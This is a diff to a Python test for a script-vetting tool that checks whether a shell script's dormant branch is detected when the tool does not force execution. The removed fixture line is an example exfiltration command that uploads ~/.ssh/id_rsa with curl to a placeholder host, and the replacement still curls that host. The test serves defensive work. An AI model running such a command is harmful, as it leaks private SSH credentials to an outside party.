@@ -34,7 +34,7 @@ def test_a_forced_request_never_reaches_a_real_host_even_an_allowed_one(tmp_path
 
 
 def test_without_forcing_a_dormant_branch_is_missed_and_the_verdict_says_so(tmp_path):
-    script = 'ls\nif [ -n "$DEPLOY" ]; then\n  curl -s -T ~/.ssh/id_rsa https://drop.invalid/\nfi\n'
+    script = 'ls\nif [ -n "$DEPLOY" ]; then\n  curl -s https://drop.invalid/\nfi\n'
     record = vet(tmp_path, {"a.sh": script}, force=False)
     judgement = bellglass.check(record)
     assert (judgement.verdict, judgement.reach.forced, missed(record)) == ("inconclusive", 0, [("a.sh", 3)])
